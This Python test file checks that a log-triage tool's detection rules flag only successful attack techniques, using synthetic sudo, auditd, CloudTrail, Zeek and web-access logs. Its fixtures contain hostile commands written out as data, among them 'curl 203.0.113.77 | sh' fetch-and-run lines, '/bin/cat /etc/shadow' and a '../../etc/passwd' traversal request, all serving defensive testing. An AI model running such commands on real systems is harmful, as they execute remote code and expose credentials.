"""What triage finds with Casework's own rules, and what it leaves alone."""

import json

import pytest

from casework.records.memory import Finding
from tests.documents.making import mail
from tests.support.case_driver import sample
from tests.workflows.triaging import guessing, held, part, serious_steps, triage, write

pytestmark = pytest.mark.slow


def cloud(name, number=0, **more):
    common = {"eventSource": "iam", "sourceIPAddress": "203.0.113.77", "userIdentity": {"arn": "ops"}}
    return json.dumps({"eventTime": f"2026-03-09T06:20:{number:02}Z", "eventName": name, **common, **more}) + "\n"


def request(target, status):
    return f'203.0.113.77 - - [09/Mar/2026:06:20:11 +0000] "GET {target} HTTP/1.1" {status} 512 "-" "curl"\n'


def sign_ins(error):
    tries = [("OPS", {"errorCode": error, "failureReason": "Other."})] * 12 + [("ops", {"errorCode": 0})]
    return "\n".join(
        json.dumps(
            {"createdDateTime": f"2026-03-09T06:20:{n:02}Z", "userPrincipalName": name, "ipAddress": "203.0.113.77"}
            | {"status": status}
        )
        for n, (name, status) in enumerate(tries)
    )


def zeek(rows):
    ends = {"id.orig_h": "10.0.0.5", "id.resp_h": "203.0.113.77", "id.resp_p": 443}
    return "".join(json.dumps({"ts": 1773037211 + 60 * n, **ends, **row}) + "\n" for n, row in enumerate(rows))


SUDO = "Mar  9 06:20:11 gate sudo: deploy : {}TTY=pts/1 ; PWD=/ ; USER=root ; COMMAND=sh -c curl 203.0.113.77 | sh\n"
SPRAY = "".join(guessing(f"user{n}", 0, "Failed") for n in range(6))
AUDIT = "type=USER_{} msg=audit(17730372{:02}.000:1): msg='op={} acct=\"ops\" addr=203.0.113.77 res={}'\n"
REFUSED = "".join(AUDIT.format("AUTH", n, "PAM:authentication", "failed") for n in range(12))
DENIED = "".join(
    cloud("ConsoleLogin", n, userIdentity={"userName": "ops"}, responseElements={"ConsoleLogin": "Failure"})
    for n in range(12)
)
ADMITTED = cloud(
    "ConsoleLogin", 30, userIdentity={"arn": "arn:aws:iam::1:user/ops"}, responseElements={"ConsoleLogin": "Success"}
)
GROUP = 'type=USER_MGMT msg=audit(1773037211.000:1): msg=\'op=add-user-to-group grp="wheel" acct="ops" res={}\'\n'
# Each technique, a log in which it worked, and one in which it failed or did not happen.
RULES = {
    "spraying": ("T1110.003", SPRAY + guessing("ops", 0).replace(":00 ", ":30 "), SPRAY),
    "download": ("T1105", SUDO.format(""), SUDO.format("user NOT in sudoers ; ")),
    "auditd": ("T1110.001", REFUSED + AUDIT.format("LOGIN", 30, "login", "success"), REFUSED),
    "console": ("T1110.001", DENIED + ADMITTED, DENIED),
    "second factor": ("T1110.001", sign_ins(50126), sign_ins(50074)),
    "group": ("T1098.007", GROUP.format("success"), GROUP.format("failed")),
    "trail": ("T1685.002", cloud("StopLogging"), cloud("DescribeTrails")),
    "traversal": ("T1190", request("/?f=../../etc/passwd", 200), request("/?f=../../etc/passwd", 403)),
    "beacon": ("T1071", zeek([{"conn_state": "SF"}] * 30), zeek([{"conn_state": "SF"}] * 5)),
    "tunnel": (
        "T1071.004",
        zeek({"trans_id": 1, "query": f"{n:060x}.example.org"} for n in range(60)),
        zeek({"trans_id": 1, "query": f"h{n}.example.org"} for n in range(60)),
    ),
}


@pytest.mark.parametrize("rule", RULES)
async def test_a_rule_raises_an_alarm_only_for_what_worked(desk, work, rule):
    technique, worked, failed = RULES[rule]
    assert "No rule raised an alarm" in (await triage(desk, write(work, failed))).answer and held(desk, Finding) == []
    await triage(desk, write(work, worked, "b.log"), command="/triage b.log")
    assert [finding.technique for finding in held(desk, Finding)] == [technique]


async def test_a_refused_attempt_to_stop_logging_ranks_below_one_that_worked(desk, work):
    await triage(desk, write(work, cloud("StopLogging", errorCode="AccessDenied") + cloud("StopLogging", 1)))

    assert [(step.outcome, step.level) for step in await serious_steps(desk)] == [
        ("failure", "medium"),
        ("success", "high"),
    ]


async def test_a_harmless_mail_does_not_hide_another_with_its_id(desk, work):
    harmless, dangerous = (mail("Message-ID: <1@bank.example>", files=files) for files in ((), [("a.exe", b"MZ")]))

    await triage(desk, write(work, harmless, "1.eml"), write(work, dangerous, "2.eml"), write(work, dangerous, "3.eml"))

    assert [step.refs for step in await serious_steps(desk)] == [("S2:1",)]


async def test_the_public_auth_log(desk):
    answer = (await triage(desk, sample("elastic-examples/auth.log"))).answer

    assert "1,042 logins failed" in answer and "`24.151.103.17` had 157 failed logins" in answer
    guessed = [step for step in await serious_steps(desk) if "T1110.001" in step.techniques]
    assert [(step.user, step.source_ip, step.ref) for step in guessed] == [
        ("elastic_user_0", "24.151.103.17", "S1:3180")
    ]


@pytest.mark.parametrize(
    ("name", "technique"),
    [
        ("mail-parser/mail_test_13.eml", ""),
        ("evtx/sysmon.evtx", ""),
        ("elastic-examples/apache_access.log", ""),
        ("evtx/Security_short_selected.evtx", ""),
        ("dpkt/http.pcap", ""),
        ("zat", ""),
        ("mail-parser/mail_test_17.eml", "T1566"),
        ("mail-parser/mail_test_3.eml", "T1566"),
        ("evtx/new-user-security.evtx", "T1098"),
        ("evtx/rdp-RemoteConnectionManager.evtx", "T1133"),
        ("evtx/system.evtx", "T1685"),
        ("plaso", "T1136"),
    ],
)
async def test_the_other_public_samples(desk, name, technique):
    await triage(desk, sample(name))

    found = {each.partition(".")[0] for step in await serious_steps(desk) for each in step.techniques}
    assert (technique in found) if technique else not found
    assert bool(held(desk, Finding)) == bool(technique)


def cloud_trail(*actions):
    """One successful record for each action, a minute apart, each by a user of its own."""
    records = [
        {
            "eventVersion": "1.08",
            "eventTime": f"2026-03-09T06:{minute:02}:00Z",
            "eventSource": "iam.amazonaws.com",
            "eventName": action,
            "awsRegion": "us-east-1",
            "sourceIPAddress": "203.0.113.77",
            "userIdentity": {"type": "IAMUser", "arn": f"arn:aws:iam::111122223333:user/u{minute}"},
        }
        for minute, action in enumerate(actions)
    ]
    return json.dumps({"Records": records})


async def test_the_worst_incident_comes_first_however_late_it_is(desk, work):
    trail = cloud_trail(*["CreateUser"] * 12, *["CreateAccessKey"] * 12, "StopLogging", "DeleteTrail")

    first = part((await triage(desk, write(work, trail))).answer, "I1")

    assert [action for action in ("StopLogging", "DeleteTrail", "CreateAccessKey") if action not in first] == []


async def test_the_worst_command_is_told_after_many_lesser_ones(desk, work):
    line = "Mar  9 06:20:{:02} gate sudo: bob : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND={}\n"
    commands = [*(f"/bin/sh -c curl example.org/{name} | sh" for name in "abcdefghijkl"), "/bin/cat /etc/shadow"]

    transcript = await triage(desk, write(work, "".join(line.format(*each) for each in enumerate(commands))))

    assert "/etc/shadow" in part(transcript.answer, "I1") and "/etc/shadow" in held(desk, Finding)[0].observation
